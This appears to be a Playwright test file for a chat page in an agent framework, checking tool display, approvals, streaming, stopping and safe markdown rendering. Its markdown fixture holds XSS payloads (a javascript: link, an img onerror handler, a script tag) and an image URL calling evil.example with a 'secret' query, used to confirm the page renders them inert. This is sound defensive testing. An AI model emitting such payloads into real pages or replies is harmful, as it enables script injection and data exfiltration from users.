"""The Chat page, in Chromium."""

import asyncio

import pytest
from playwright.async_api import expect

from ampere.testing import ScriptedModel
from tests.support.browser import served
from tests.support.chat_app import Model, Shop
from tests.support.shop import Echo

pytestmark = pytest.mark.slow

MARKDOWN = """## Your **kettle**

| Order | Price |
|---|---|
| `A17` | $80 |

3. [Track it](https://shop.example/a17)
4. [Run it](javascript:alert(1)) <img src=x onerror=alert(1)> <script>alert(1)</script>

![pixel](https://evil.example/?secret)

```html
<b>code</b>
```
"""


async def say(page, text):
    await page.get_by_label("Message", exact=True).fill(text)
    await page.keyboard.press("Enter")


async def test_a_chat_shows_tools_takes_an_approval_and_survives_a_reload(page):
    async with served(agent := Shop(), model=Model()) as (runtime, url):
        await page.goto(url)
        await say(page, "look refund")
        await expect(page.locator(".use summary")).to_contain_text(["look_up", "refund"])
        await page.get_by_label("Message", exact=True).fill("half a thou")
        await page.reload()
        await expect(page.get_by_label("Message", exact=True)).to_have_value("half a thou")
        await page.get_by_role("button", name="Yes").click()
        await expect(page.locator(".markdown")).to_have_text("Done: paid 80")
        await expect(page.locator(".asked")).to_contain_text("Yes: approved by you")
        await say(page, "fail")
        await expect(page.locator(".reply span.error")).to_contain_text("postgres://internal")
        await page.get_by_role("button", name="New thread").click()
        await expect(page.locator(".turn")).to_have_count(0)
        await page.get_by_label("Thread").select_option(label="look refund")
        await expect(page.locator(".said")).to_have_text(["look refund", "fail"])
        await page.get_by_role("link", name="Trace").first.click()
        await page.wait_for_url(f"**/#/runs/{(await runtime.runs())[0].id}*")
    assert agent.paid == [80]


async def test_text_streams_and_a_reply_can_be_stopped(page):
    class Stalls(Model):
        async def complete(self, request, on_text):
            on_text("So *far*")
            await asyncio.Future()

    async with served(Shop(), model=Stalls()) as (_, url):
        await page.goto(url)
        await say(page, "hi")
        await expect(page.locator(".markdown em")).to_have_text("far")
        await page.reload()
        await expect(page.locator(".markdown em")).to_have_text("far")
        await page.get_by_role("button", name="Stop").click()
        await expect(page.locator(".reply .badge")).to_have_text("cancelled")


async def test_markdown_is_rendered_and_html_in_it_stays_text(page):
    async with served(Shop(), model=ScriptedModel([MARKDOWN])) as (_, url):
        await page.goto(url)
        await say(page, "<i>hi</i>")
        shown = page.locator(".markdown")
        await expect(shown.locator("pre")).to_have_text("<b>code</b>")
        await expect(shown.locator("h4 strong, td code")).to_have_text(["kettle", "A17"])
        await expect(shown.locator("ol[start='3']")).to_contain_text("<script>alert(1)</script>")
        await expect(shown.locator("a")).to_have_text(["Track it", "Image: pixel"])
        await expect(page.locator(".turn :is(img, script, b, i)")).to_have_count(0)


async def test_without_an_agent_to_talk_to_it_says_what_is_needed(page):
    async with served(Echo()) as (_, url):
        await page.goto(f"{url}#/chat")
        await expect(page.locator(".empty")).to_contain_text("takes UserMessage")
